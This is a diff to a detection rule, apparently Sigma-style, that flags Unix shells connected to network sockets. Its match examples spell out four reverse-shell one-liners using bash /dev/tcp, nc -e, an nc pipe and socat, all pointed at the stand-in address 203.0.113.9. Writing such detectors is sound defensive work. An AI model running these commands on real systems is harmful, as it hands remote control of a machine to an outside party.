@@ -1,4 +1,4 @@
-title: Shell connected to a network socket
+title: Unix shell connected to a network socket
 id: e6d395d4-d42a-53a5-afea-860f52a40fb4
 status: experimental
 description: A shell whose input and output are a connection gives whoever is at the other end control.
@@ -26,28 +26,28 @@ level: high
 narrative: 'A command for the account {User} ties a shell to the network: {CommandLine}.'
 examples:
   match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'bash -i >& /dev/tcp/203.0.113.9/443 0>&1'
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: nc 203.0.113.9 443 -e /bin/sh
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'cat /tmp/f | /bin/sh -i 2>&1 | nc 203.0.113.9 443 > /tmp/f'
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'socat tcp:203.0.113.9:443 exec:/bin/bash,pty'
   no_match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'echo > /dev/tcp/db/5432'
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: nc -zv db 5432
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'rsync -e ssh a b:c'
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'grep -r ''sh -i >& /dev/tcp/'' /etc'
